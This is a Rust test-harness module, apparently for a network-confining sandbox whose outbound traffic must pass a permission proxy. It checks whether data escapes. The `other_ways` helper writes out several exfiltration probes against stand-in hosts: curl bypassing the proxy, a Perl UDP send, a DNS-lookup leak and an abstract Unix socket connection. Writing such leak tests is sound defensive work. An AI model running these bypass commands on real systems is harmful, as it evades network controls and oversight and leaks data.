//! The gate, seen from inside a cage and from the stand-in internet beyond it.

#![expect(clippy::unwrap_used, reason = "a harness fails its test by panicking")]

mod asking;
mod granting;
mod private;
mod receipts;
mod vendors;

use std::thread;

use city_tests::{
    internet::{ABSTRACT_SOCKET, Internet, PUBLIC},
    sandbox::{Sandbox, wait_for},
};
use serde_json::{Value, json};

use super::probe::Probe;
use crate::town::{Town, items, text};

/// Sends a line to the shop, by the proxy if there is one.
const POST: &str = "curl -sS -d pay=4711 http://shop.test/in";

/// Tries every way to the stand-in but the proxy.
fn other_ways() -> String {
    format!(
        r#"curl -sS --noproxy '*' -d pay=4711 http://{PUBLIC}/direct
        perl -MIO::Socket -e 'my $to = IO::Socket::INET->new(PeerAddr => "{PUBLIC}:80", Proto => "udp");
            $to and $to->send("pay=4711")'
        getent hosts pay-4711.leak.test
        perl -MSocket -e 'socket(S, AF_UNIX, SOCK_STREAM, 0); connect(S, pack("S", AF_UNIX) . "\0{ABSTRACT_SOCKET}")'
        "#
    )
}

/// The ways by which anything of `other_ways` or `POST` has arrived.
fn leaks(internet: &Internet) -> Vec<&'static str> {
    let has_leaked = |way: &&str| {
        internet.heard(way).iter().any(|said| *way == "abstract" || said.contains("4711"))
    };
    ["page", "udp", "dns", "abstract"].into_iter().filter(has_leaked).collect()
}

fn town_with(variables: &[(&str, &str)]) -> (Town, Internet) {
    let sandbox =
        variables.iter().fold(Sandbox::new(), |it, (name, value)| it.with_env(name, value));
    let internet = Internet::start(&sandbox.folder("certificates"), None);
    (Town::in_sandbox(sandbox.with_env("SSL_CERT_FILE", &internet.authority)), internet)
}

fn waiting(town: &Town) -> Vec<Value> {
    items(&town.must("city.status", json!({}))["permissions"]).to_vec()
}

/// Waits for a request, which must be the only one, and gives its id.
#[track_caller]
fn until_asked(town: &Town, host: &str) -> String {
    let all = wait_for(host, || Some(waiting(town)).filter(|all| !all.is_empty()));
    assert_eq!(all.iter().map(|it| &it["host"]).collect::<Vec<_>>(), [host]);
    text(&all[0]["id"]).to_owned()
}

/// Waits until Ana's receipts name these hosts, each with its passage, and no others.
#[track_caller]
fn until_receipts(town: &Town, expected: &[&str]) {
    wait_for(&expected.join(", "), || {
        let receipts = town.must("agents.receipts", json!({ "agent": "ana" }));
        let line = |it: &Value| format!("{} {}", text(&it["host"]), text(&it["passage"]));
        let mut named: Vec<_> = items(&receipts["hosts"]).iter().map(line).collect();
        named.sort();
        (named == expected).then_some(())
    });
}

/// What the lines print, while the owner does something.
fn meanwhile(probe: &Probe, lines: &str, owner: impl FnOnce()) -> String {
    thread::scope(|scope| {
        let printed = scope.spawn(|| probe.run(lines));
        owner();
        printed.join().unwrap()
    })
}
